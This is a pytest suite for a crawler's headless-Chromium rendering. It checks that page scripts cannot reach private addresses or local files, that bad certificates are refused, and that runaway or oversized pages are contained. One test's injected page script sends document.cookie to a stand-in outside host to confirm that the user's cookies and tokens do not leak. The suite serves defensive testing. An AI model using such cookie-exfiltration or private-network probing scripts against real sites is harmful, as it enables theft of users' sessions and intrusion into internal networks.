"""Pages that need JavaScript, in real Chromium."""

import asyncio
import json
import socket
import ssl
import subprocess

import psutil
import pytest

from tests.support.app import APP, App
from tests.support.programs import require_program
from tests.support.site import Server, stored
from webie.crawl.download import browser
from webie.crawl.fetch import run_job
from webie.crawl.requests import RequestFactory

TEXT = "地铁三号线今天上午开通，全程约四十分钟，沿线居民出行方便了许多。"
SHOW = f"document.body.insertAdjacentHTML('beforeend', '<article><h1>地铁开通</h1><p>{TEXT * 4}</p></article>')"


@pytest.fixture
def chromium():
    pytest.importorskip("playwright")
    require_program("chromium", "chromium-browser", "google-chrome")


@pytest.fixture
def site(chromium):
    with Server() as server:
        yield server


def page(script, markup=""):
    return 200, {}, f"<html><body>{markup}<script>{script}</script></body></html>"


def test_start_lists_and_threads_are_rendered_revisited_and_archived(home, chromium, crawl, cli, monkeypatch):
    with App(threads=2, boards=["news"]).write_templates(home) as app:
        crawl(app.url, "--archive", "pages")
        assert stored() == app.truth
        assert app.paths.count("/app.js") == app.paths.count("/") == 1
        assert all("webie/" in headers["User-Agent"] for _, _, headers in app.log)
        app.reply(app.threads[1])
        assert "1 new post" in crawl(app.url, "--archive", "pages")
        assert not any("If-None-Match" in headers for _, _, headers in app.log)
        assert app.threads[2].posts[1]["text"] in cli("extract", f"{app.url}thread/2").stdout
    monkeypatch.setenv("WEBIE_DB", "sqlite:///again.db")
    cli("extract", "pages", "--store")
    assert stored() == app.truth


def test_an_idle_browser_is_closed_and_starts_again(home, site, monkeypatch):
    monkeypatch.setattr(browser, "_IDLE_SECONDS", 0)
    site.routes["/"] = page(SHOW)

    async def twice(crawler):
        requests, states = RequestFactory(crawler, [site.url]), []
        for _ in range(2):
            answer = await requests.fetch(site.url, render=True)
            async with asyncio.timeout(20):
                while any("chrom" in child.name() for child in psutil.Process().children(recursive=True)):
                    await asyncio.sleep(0.1)
            states.append("<h1>地铁开通</h1><p>" in answer.text.partition("</script>")[2])
        return states

    assert run_job(twice, 0) == [True, True]


def test_a_page_reaches_no_private_address_and_loads_no_media(home, site, cli):
    (home / "private.js").write_text("document.body.append('SECRET')")
    with Server() as inner, socket.socket(type=socket.SOCK_DGRAM) as udp:
        udp.bind(("127.0.0.1", 0))
        udp.setblocking(False)
        there, file = inner.url, (home / "private.js").as_uri()
        knocks = []
        inner.http.verify_request = lambda *_: knocks.append(1) or True
        site.routes["/hop"] = 302, {"Location": f"{there}hop"}, ""
        site.routes["/to-file"] = 302, {"Location": file}, ""
        site.routes["/robots.txt"] = 200, {}, "User-agent: *\nDisallow: /closed"
        markup = f"""<img src="/a.png"><video src="/a.mp4" autoplay></video><iframe src="{there}frame"></iframe>
            <link rel="preconnect" href="{there}"><link rel="prefetch" href="{there}pre">
            <a id=d href="/a.zip" download></a>
            <script type="speculationrules">{{"prefetch": [{{"urls": ["{there}guess"]}}]}}</script>
            <script src="{there}a.js"></script><script src="{file}"></script><script src="/to-file"></script>"""
        script = f"""for (const url of ['{there}x', '/hop', '/closed', '{there.replace("127.0.0.1", "localhost")}'])
              fetch(url, {{mode: 'no-cors'}});
            new WebSocket('ws://{inner.host}/'); navigator.sendBeacon('{there}beacon'); window.open('{there}popup');
            new Worker(URL.createObjectURL(new Blob(["fetch('{there}worker')"]))); d.click();
            const peer = new RTCPeerConnection({{iceServers: [{{urls: 'stun:127.0.0.1:{udp.getsockname()[1]}'}},
              {{urls: 'turn:{inner.host}?transport=tcp', username: 'a', credential: 'b'}}]}});
            peer.createDataChannel('a'); peer.setLocalDescription(); setTimeout(() => {{ {SHOW} }}, 1200)"""
        site.routes["/"] = page(script, markup)
        shown = cli("extract", site.url, "--render").stdout
        assert TEXT in shown
        assert "SECRET" not in shown
        assert not knocks
        with pytest.raises(BlockingIOError):
            udp.recv(1)
    assert sorted(site.paths) == ["/", "/hop", "/robots.txt", "/to-file"]


def test_a_script_cannot_lead_to_a_private_address_or_a_file(home, site, cli):
    (home / "private.html").write_text(f"<h1>SECRET</h1><p>{TEXT * 4}</p>")
    with Server() as inner:
        site.routes["/"] = page(f"location = '{inner.url}'")
        assert "private address" in cli("extract", site.url, "--render", code=1).stderr
        assert not inner.log
    site.routes["/"] = page(f"location = '{(home / 'private.html').as_uri()}'")
    assert not cli("extract", site.url, "--render", code=1).stdout


def test_a_script_may_set_a_cookie_move_on_and_post(site, cli):
    def data(request):
        body = request.rfile.read(int(request.headers["Content-Length"]))
        return 200, {}, SHOW if (body, request.headers["Cookie"]) == (b"q=1", "seen=1") else ""

    handler = site.http.RequestHandlerClass
    handler.do_POST = handler.do_GET
    site.routes["/"] = page("document.cookie = 'seen=1'; location.replace('/story')")
    ask = "fetch('/data', {method: 'POST', body: 'q=1'}).then(r => r.text()).then(eval)"
    site.routes["/story"] = page(f"if (document.cookie == 'seen=1') {ask}")
    site.routes["/data"] = data
    post = json.loads(cli("extract", site.url, "--render", "--format", "jsonl").stdout)
    assert post["url"] == f"{site.url}story"
    assert min(site.gaps) >= 1


def test_the_users_proxy_headers_and_cookies_are_for_the_site_alone(home, site, crawl):
    more = f'<header name="X-Token">secret</header><cookie name="sid">secret</cookie><proxy>{site.url}</proxy>'
    with App(threads=1, boards=["news"]).write_templates(home, more) as app:
        site.answer = lambda url: app.answer("/" + url.split("/", 3)[3])
        script = f"{APP}; fetch('http://other.test/c=' + document.cookie); fetch('/hop')"
        script += "; fetch('http://other.test/closed'); fetch('/do', {method: 'POST', body: 'op=like'})"
        site.routes["http://other.test/robots.txt"] = 200, {}, "User-agent: *\nDisallow: /closed"
        site.routes[f"{app.url}app.js"] = 200, {"Content-Type": "text/javascript"}, script
        site.routes[f"{app.url}hop"] = 302, {"Location": "http://other.test/hop"}, ""
        crawl(f"{app.url}thread/1")
        assert stored() == app.truth
        assert not app.log
    asked = {url: headers for _, url, headers in site.log}
    own = asked[f"{app.url}data/thread/1"]
    assert (own["X-Token"], own["Cookie"]) == ("secret", "sid=secret")
    assert "secret" not in f"{asked['http://other.test/c=']}{asked['http://other.test/hop']}"
    assert "secret" not in str(asked["http://other.test/robots.txt"])
    assert not {"http://other.test/closed", f"{app.url}do"} & asked.keys()


def test_a_bad_certificate_is_refused(home, chromium, cli):
    make = "req -x509 -newkey rsa:2048 -nodes -subj /CN=town.test -keyout key.pem -out key.pem".split()
    subprocess.run([require_program("openssl"), *make], check=True, capture_output=True)
    context, server = ssl.SSLContext(ssl.PROTOCOL_TLS_SERVER), Server()
    context.load_cert_chain("key.pem")
    server.http.socket = context.wrap_socket(server.http.socket, server_side=True)
    with server:
        assert "certificate" in cli("extract", f"https://{server.host}/", "--render", code=1).stderr
    assert not server.log


def test_a_page_that_grows_past_the_limit_is_refused(site, cli):
    site.routes["/"] = page("document.body.hidden = true; document.body.append('x'.repeat(21 << 20))")
    assert "limit of 20 MB" in cli("extract", site.url, "--render", code=1).stderr


def test_a_script_that_never_ends_costs_only_its_page(home, chromium, crawl, monkeypatch):
    (home / "quick.py").write_text("from webie.crawl.settings import *\nDOWNLOAD_TIMEOUT = 12")
    monkeypatch.setenv("SCRAPY_SETTINGS_MODULE", "quick")
    with App(threads=2, boards=["news"]).write_templates(home) as app:
        app.routes["/thread/1"] = page("for (;;);")
        assert "did not finish in time" in crawl(f"{app.url}board/news")
    assert len(stored()) == 3


def test_a_missing_extra_says_how_to_install_it(home, cli):
    (home / "playwright.py").write_text("raise ModuleNotFoundError(name='playwright')")
    with App().write_templates(home) as app:
        done = cli("crawl", app.url, "--delay", "0", code=1)  # a new process, which has not imported Playwright
    assert 'pip install "webie[browser]"' in done.stdout + done.stderr


def test_a_missing_browser_says_how_to_install_it(site, cli, monkeypatch):
    monkeypatch.setenv("WEBIE_BROWSER", "/no/such/chromium")
    assert "apt install chromium" in cli("extract", site.url, "--render", code=1).stderr
